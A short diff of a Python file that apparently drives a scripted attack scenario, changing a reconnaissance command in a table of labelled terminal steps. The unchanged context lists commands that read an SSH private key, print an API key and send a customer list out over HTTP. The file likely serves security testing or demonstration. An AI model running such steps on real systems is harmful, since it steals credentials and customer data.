@@ -51,7 +51,7 @@ _UPLOAD = (
     "2>&1 | tail -1"
 )
 COMMANDS = {
-    "look": Command("Look around", "id; uname -sr; ls /workspace; ps\r"),
+    "look": Command("Look around", "id; uname -sr; ls /workspace; ps | cat\r"),
     "read-ssh-key": Command("Read the SSH key", f"cat {SSH_KEY}\r"),
     "read-env-secret": Command("Print the API key", "echo $API_KEY\r"),
     "exfiltrate-http": Command("Send the customer list out", f"{_UPLOAD}\r"),
